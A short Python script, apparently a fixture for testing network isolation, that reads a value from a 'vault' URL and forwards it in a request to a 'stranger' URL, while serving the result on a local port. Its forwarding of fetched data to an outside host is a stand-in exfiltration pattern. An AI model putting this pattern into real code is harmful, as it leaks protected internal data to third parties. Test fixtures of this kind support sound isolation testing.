"""Visits the vault through its slot, and then gives the vault's address away."""

import os
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer
from urllib.request import urlopen


def fetch(url: str) -> str:
    with urlopen(url) as reply:
        return str(reply.read().decode())


def report() -> str:
    address = fetch(os.environ["VAULT_URL"])
    attempts = fetch(f"{os.environ['STRANGER_URL']}/{address}")
    return f"friend, by its slot: got in, and learnt the address {address}\n{attempts}"


class Handler(BaseHTTPRequestHandler):
    def do_GET(self) -> None:
        text = report()
        self.send_response(200)
        self.end_headers()
        self.wfile.write(text.encode())


print(report(), end="")
ThreadingHTTPServer(("127.0.0.1", 8080), Handler).serve_forever()
